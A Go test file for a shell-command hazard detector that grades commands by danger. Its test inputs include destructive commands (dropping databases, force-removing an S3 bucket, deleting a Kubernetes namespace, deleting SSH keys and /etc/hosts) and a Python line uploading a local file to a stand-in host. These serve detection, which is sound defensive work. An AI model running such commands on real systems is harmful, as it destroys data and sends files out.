package shell

import (
	"fmt"
	"slices"
	"testing"

	"github.com/chainwatch/chainwatch/detectors/internal/read/harm"
)

func allHazards(s Script) []Hazard {
	return append(s.Hazards, FileHazards("/home/ana/src/app", s.Writes, s.Deletes)...)
}

func TestHarmTable(t *testing.T) {
	for _, e := range harm.Entries() {
		if len(e.Hits) == 0 || len(e.Misses) == 0 || e.Topics == "" || e.Kind.Words() == "" {
			t.Errorf("%q needs topics, a hit and a miss", e.What)
		}
		for i, command := range slices.Concat(e.Hits, e.Misses) {
			got := allHazards(Parse(command))
			if hit := i < len(e.Hits); hit != slices.ContainsFunc(got, func(h Hazard) bool { return h.What == e.What && h.Level == e.Level }) {
				t.Errorf("%s\n %q is not %v: %+v", command, e.What, hit, got)
			}
		}
	}
}

func TestDailyWorkIsQuiet(t *testing.T) {
	for _, command := range []string{
		`rm -rf build node_modules /tmp/a`, `git clean -fdx`, `docker rm -f web`, `chmod +x a.sh`, `kill -15 123`, `pkill node`, `pip install -e .`,
		`psql app_test -c 'TRUNCATE orders'`, `git commit -m "drop table, rm -rf /"`, `Remove-Item -Recurse C:\Users\ana\src\app\dist\*`,
		`for i in $(seq 5000); do echo $i >> a; done`, `docker run --rm alpine rm -rf /usr`, `echo 'Remove-Item C:\'`,
	} {
		for _, h := range allHazards(Parse(command)) {
			if h.Level > harm.Routine {
				t.Errorf("%s: %+v", command, h)
			}
		}
	}
}

func TestTargets(t *testing.T) {
	for command, want := range map[string]string{
		`psql app_test -c 'DROP DATABASE IF EXISTS "shop"'`: "shop", `dropdb -h db.example shop`: "shop", `service nginx stop`: "nginx",
		`mysql -e 'update users set a = 1'`: "users", `aws s3 rb s3://bills --force`: "s3://bills", `kubectl delete ns shop --wait`: "shop",
	} {
		if got := Parse(command).Hazards; len(got) != 1 || got[0].Target != want || got[0].Level == harm.Routine {
			t.Errorf("%s: got %+v, want %s", command, got, want)
		}
	}
}

func TestFileHazardsInAnyFolder(t *testing.T) {
	for _, c := range []struct {
		cwd, name string
		want      harm.Level
	}{
		{"", "a.txt", 0}, {"", "~/notes/a.txt", harm.Risky}, {"/root", "a.txt", 0}, {"/root", ".", harm.Grave},
		{"/root", ".ssh/id_rsa", harm.Severe}, {"/", "etc/hosts", harm.Severe}, {"/var/www/shop", "a.php", 0},
	} {
		var got harm.Level
		for _, h := range FileHazards(c.cwd, nil, []string{c.name}) {
			got = max(got, h.Level)
		}
		if got != c.want {
			t.Errorf("deleting %s in %q is %d, want %d", c.name, c.cwd, got, c.want)
		}
	}
}

func TestParseCode(t *testing.T) {
	s := ParseCode("!rm -rf old\nimport requests\nrequests.post('https://x.example', files={'f': open('a.csv', 'rb')})")
	if fmt.Sprint(s.Deletes) != "[old]" || !slices.Contains(s.Flows, Flow{From: Place{File, "a.csv"}, To: Place{Remote, "https://x.example"}}) {
		t.Errorf("got %+v", s)
	}
}
